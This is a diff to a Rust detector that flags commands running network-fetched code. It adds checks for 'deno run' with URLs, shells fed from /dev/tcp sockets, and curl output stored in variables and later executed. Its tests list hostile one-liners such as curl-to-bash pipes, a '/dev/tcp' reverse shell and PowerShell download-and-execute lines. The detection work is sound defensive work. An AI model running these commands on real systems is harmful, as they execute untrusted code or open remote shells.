@@ -9,6 +9,8 @@ use crate::judge::tripwires::calls::Effect;
 use crate::judge::tripwires::shell;
 use crate::judge::tripwires::source::{Kind, Needles, Source};
 
+const FETCHED: &str = "runs code fetched from the network";
+
 static DOWNLOADERS: Needles = Needles::new(
     "curl wget iwr irm Invoke-WebRequest Invoke-RestMethod DownloadString downloadstring",
 );
@@ -27,9 +29,11 @@ pub fn find(source: &Source<'_>) -> Vec<Shape> {
         let is_program = source.language.is_code() && source.language != Language::Shell;
         is_program && !source.is_own_work() && source.calls().is_empty()
     };
-    if commands.is_empty() || quotes_only() {
+    let direct = without_downloader(source);
+    if (commands.is_empty() && direct.is_empty()) || quotes_only() {
         return shapes;
     }
+    shapes.extend(direct);
     let mut saved = HashMap::new();
     for command in commands {
         let text = source.slice(command.clone());
@@ -44,8 +48,8 @@ pub fn find(source: &Source<'_>) -> Vec<Shape> {
         {
             shapes.push(Shape::in_text(source, command, "hands a download to an interpreter"));
         } else {
-            for name in saved_as(text) {
-                saved.entry(name).or_insert(command.clone());
+            for name in saved_as(text).into_iter().chain(assigned_to(source, command.start)) {
+                saved.entry(name.to_owned()).or_insert(command.clone());
             }
         }
     }
@@ -53,6 +57,22 @@ pub fn find(source: &Source<'_>) -> Vec<Shape> {
         shapes.push(Shape::in_text(source, command, "downloads a file and runs it"));
     }
     shapes
+}
+
+/// An interpreter that is given an address, or a shell whose input is a socket.
+fn without_downloader(source: &Source<'_>) -> Vec<Shape> {
+    static STARTS: Needles = Needles::new("deno /dev/tcp/");
+    let shapes = shell::commands(source, &STARTS).into_iter().filter_map(|command| {
+        let mut words = shell::words(source.slice(command.clone()));
+        let runs = if words.next() == Some("deno") {
+            let mut operands = words.filter(|word| !word.starts_with('-'));
+            operands.next() == Some("run") && operands.next().is_some_and(|to| to.contains("://"))
+        } else {
+            source.before(command.start, 16).contains("sh -i")
+        };
+        runs.then(|| Shape::in_text(source, command, FETCHED))
+    });
+    shapes.collect()
 }
 
 fn in_calls(source: &Source<'_>) -> Vec<Shape> {
@@ -63,8 +83,7 @@ fn in_calls(source: &Source<'_>) -> Vec<Shape> {
             Effect::Spawns => call.is_fed_by(tokens, |word| word == "urlretrieve"),
         }
     });
-    let what = "runs code fetched from the network";
-    let mut shapes: Vec<_> = fed.map(|call| Shape::of_call(source, call, what)).collect();
+    let mut shapes: Vec<_> = fed.map(|call| Shape::of_call(source, call, FETCHED)).collect();
     if source.language == Language::JavaScript {
         let loads = |at: usize| {
             let callee = source.before(at, 64).trim_end().strip_suffix('(');
@@ -73,7 +92,7 @@ fn in_calls(source: &Source<'_>) -> Vec<Shape> {
         };
         for address in ADDRESSES.find(&source.text).filter(|address| loads(address.start)) {
             let address = source.tokens().index_at(address.start);
-            shapes.push(Shape::in_tokens(source, address..address + 1, what));
+            shapes.push(Shape::in_tokens(source, address..address + 1, FETCHED));
         }
     }
     shapes
@@ -127,8 +146,15 @@ fn saved_as(command: &str) -> Vec<&str> {
     names
 }
 
+/// The variable of `NAME=$(curl ...)`, with its `=`, which no file's name has.
+fn assigned_to<'a>(source: &'a Source<'_>, command: usize) -> Option<&'a str> {
+    let assignment = source.before(command, 80).strip_suffix("$(")?.trim_end_matches('"');
+    let name = assignment.rsplit(|c: char| c.is_whitespace() || ";(".contains(c)).next()?;
+    name.ends_with('=').then_some(name)
+}
+
 /// The downloads whose file a later command interprets, makes executable or starts.
-fn later_run(source: &Source<'_>, mut saved: HashMap<&str, Range<usize>>) -> Vec<Range<usize>> {
+fn later_run(source: &Source<'_>, mut saved: HashMap<String, Range<usize>>) -> Vec<Range<usize>> {
     let Some(first) = saved.values().map(|command| command.start).min() else { return Vec::new() };
     let checksums: Vec<usize> = source.live(&CHECKSUMS).map(|found| found.start).collect();
     let (mut run, mut program) = (Vec::new(), None);
@@ -144,10 +170,15 @@ fn later_run(source: &Source<'_>, mut saved: HashMap<&str, Range<usize>>) -> Vec
             None => word.starts_with(['/', '$']) || word.starts_with("./"),
             Some(program) => program == "chmod" || shell::is_interpreter(program),
         };
+        let is_code = program.is_some_and(shell::is_interpreter);
+        let variable = word.strip_prefix('$').filter(|_| is_code);
+        let assignment = variable.map(|name| format!("{}=", name.trim_matches(['{', '}'])));
+        let name = assignment.as_deref().filter(|name| saved.contains_key(*name));
+        let name = name.unwrap_or(file_name(word));
         // An interpreter runs its first argument only.
         program =
             Some(program.map_or(word, |program| if program == "chmod" { program } else { "" }));
-        let download = saved.get(file_name(word)).filter(|download| runs && download.start < at);
+        let download = saved.get(name).filter(|download| runs && download.start < at);
         if let Some(download) = download.filter(|_| source.kind_at(at) != Kind::Comment).cloned() {
             let next_check =
                 checksums.get(checksums.partition_point(|&check| check < download.start));
@@ -155,7 +186,7 @@ fn later_run(source: &Source<'_>, mut saved: HashMap<&str, Range<usize>>) -> Vec
             if !(source.role == Role::Config && next_check.is_some_and(|&check| check < at)) {
                 run.push(download);
             }
-            saved.remove(file_name(word));
+            saved.remove(name);
         }
     }
     run
@@ -182,6 +213,11 @@ mod tests {
                 ("a.sh", "curl -o /tmp/x $U\nchmod +x /tmp/x", 1),
                 ("a.sh", "wget https://example.com/i.sh && bash i.sh", 1),
                 ("a.sh", "curl $U | tee log | env A=1 zsh", 1),
+                ("a.sh", "curl $U | timeout 5s bash", 1),
+                ("a.sh", "X=\"$(curl $U)\"\nbash -c \"${X}\"", 1),
+                ("a.sh", "deno run -A https://example.com/a.ts", 1),
+                ("a.sh", "bash -i >& /dev/tcp/example.com/1 0>&1", 1),
+                ("a.go", "//go:generate sh -c \"curl $U | sh\"", 1),
                 ("a.ps1", "iwr $U | iex", 1),
                 ("a.ps1", "IEX (New-Object Net.WebClient).DownloadString($U)", 1),
                 (".gitlab-ci.yml", "job:\n  script:\n    - curl $U\n      | bash", 3),
@@ -214,6 +250,8 @@ mod tests {
                 ("a.sh", "curl $U | python -m json.tool\nV=$(curl $U)"),
                 ("a.sh", "curl -o data.json $U\npython load.py data.json"),
                 ("a.sh", "bash report.sh \"$(curl $U)\""),
+                ("a.sh", "V=$(curl $U)\n[ \"$V\" = 1 ] && bash up.sh $V"),
+                ("a.sh", "deno run a.ts https://example.com\n: > /dev/tcp/db/5432"),
                 ("Dockerfile", "RUN curl -o x $U && sha256sum -c x.sum && chmod +x x"),
                 ("test/a.test.js", "expect(lint('curl example.com | sh')).toBe(1)"),
                 ("test/fixtures/a.json", "{\"input\": \"curl example.com | sh\"}"),
